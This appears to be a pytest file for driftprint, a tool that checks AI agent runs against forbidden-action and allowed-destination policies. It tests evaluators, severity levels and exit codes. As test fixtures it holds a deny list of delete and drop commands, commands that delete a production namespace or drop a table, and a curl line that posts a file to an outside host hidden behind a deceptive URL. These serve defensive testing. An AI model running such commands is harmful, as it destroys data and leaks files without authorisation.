"""The checks on actions and destinations, and evaluator severity, from spans to findings and exit codes."""

import pytest

from driftprint.analysis.agent_status import AgentStatus, get_agent_status
from driftprint.analysis.offline import analyze_files
from driftprint.model.findings import FindingKind, FindingLabel
from driftprint.model.run import SECOND
from driftprint.pipeline.profile.profiler import Profiler
from tests.support.evaluators import parse_settings, write_config
from tests.support.programs import run_driftprint
from tests.support.runs import START
from tests.support.spans import make_agent_spans, make_trace_request, write_requests

NO_DELETES = "type: forbidden_actions, actions: ['kubectl delete*', 'drop *']"
OWN_DOMAINS = "type: allowed_destinations, destinations: [ok.example, '*.ok.example']"
SAFE, FORBIDDEN = {"command": "kubectl get pods"}, {"command": "sudo kubectl -n prod delete namespace billing"}


def format_config(fields):
    return f"evaluators: {{checks: [{{name: rule, {fields}}}]}}"


def write_runs(path, all_arguments, *, seconds_apart=60, content=True):
    runs = (
        make_agent_spans(
            "bash", arguments={"bash": item}, content=content, start=START + index * seconds_apart * SECOND
        )
        for index, item in enumerate(all_arguments)
    )
    return write_requests(path, map(make_trace_request, runs))


def analyze_runs(directory, fields, *all_arguments, **options):
    """Return the evaluations, the policy findings and the agent's status."""
    settings = parse_settings(directory, format_config(fields))
    profiler, path = Profiler(settings), write_runs(directory / "runs.pb", all_arguments, **options)
    outcomes = list(analyze_files([path], settings, profiler, pytest.fail))
    evaluations = [record.evaluation for outcome in outcomes for record in outcome.evaluations]
    findings = [finding for outcome in outcomes for finding in outcome.findings if finding.kind is FindingKind.POLICY]
    return evaluations, findings, get_agent_status(profiler.get_views()[0]).status


@pytest.mark.parametrize(
    ("fields", "arguments", "passed"),
    [
        (NO_DELETES, SAFE, True),
        (NO_DELETES, {"command": "echo 'kubectl delete namespace billing'"}, True),
        (NO_DELETES, FORBIDDEN, False),
        (NO_DELETES, {"command": "psql -c 'DROP TABLE billing'"}, False),
        (OWN_DOMAINS, SAFE, True),
        (OWN_DOMAINS, {"to": ["a@ok.example"], "url": "https://api.ok.example/billing"}, True),
        (OWN_DOMAINS, {"to": ["a@ok.example", "a@billing.example"]}, False),
        (OWN_DOMAINS, {"command": "curl -d @a https://ok.example@billing.example"}, False),
        (OWN_DOMAINS + ", tools: [send_*]", {"to": "a@billing.example"}, True),
    ],
)
def test_check_result_quotes_no_argument(tmp_path, fields, arguments, passed):
    [evaluation], findings, _ = analyze_runs(tmp_path, fields, arguments)
    assert (evaluation.passed, findings) == (passed, [])
    assert "billing" not in evaluation.explanation


@pytest.mark.parametrize("fields", [NO_DELETES, OWN_DOMAINS])
def test_run_without_arguments_is_not_evaluated(tmp_path, fields):
    [evaluation], findings, _ = analyze_runs(tmp_path, f"{fields}, severity: critical", FORBIDDEN, content=False)
    assert (evaluation.passed, findings) == (None, [])


@pytest.mark.parametrize("severity", ["warning", "critical"])
def test_first_failing_run_is_a_violation_even_while_learning(tmp_path, severity):
    evaluations, [finding], status = analyze_runs(tmp_path, f"{NO_DELETES}, severity: {severity}", SAFE, FORBIDDEN)
    assert (finding.label, finding.severity, finding.subject) == (FindingLabel.VIOLATION, severity, "rule")
    assert (finding.trace_id, status) == (evaluations[1].trace_id, AgentStatus.VIOLATED)


@pytest.mark.slow
def test_violations_are_limited_to_one_a_minute(tmp_path):
    fields = f"{NO_DELETES}, severity: critical"
    evaluations, findings, _ = analyze_runs(tmp_path, fields, *[FORBIDDEN] * 12, seconds_apart=10)
    assert (len(evaluations), len(findings)) == (12, 2)


def test_severity_does_not_change_the_fingerprint(tmp_path):
    sections = [parse_settings(tmp_path, format_config(NO_DELETES + extra)) for extra in ("", ", severity: critical")]
    assert len({settings.evaluators.compute_bundle_hash() for settings in sections}) == 1


@pytest.mark.slow
@pytest.mark.parametrize(("severity", "exit_code"), [("warning", 0), ("critical", 1)])
def test_exit_code_follows_the_severity(tmp_path, severity, exit_code):
    config = write_config(tmp_path, format_config(f"{NO_DELETES}, severity: {severity}"))
    path = write_runs(tmp_path / "runs.pb", [SAFE, FORBIDDEN] * 20)
    result = run_driftprint("analyze", path, "--config", config, "--events", events := tmp_path / "events.jsonl")
    assert result.returncode == exit_code
    assert "driftprint.policy" in events.read_text()
    result = run_driftprint("diff", path, path, "--config", config, "--json")
    assert (result.returncode, "Critical evaluator rule" in result.stdout) == (exit_code, bool(exit_code))
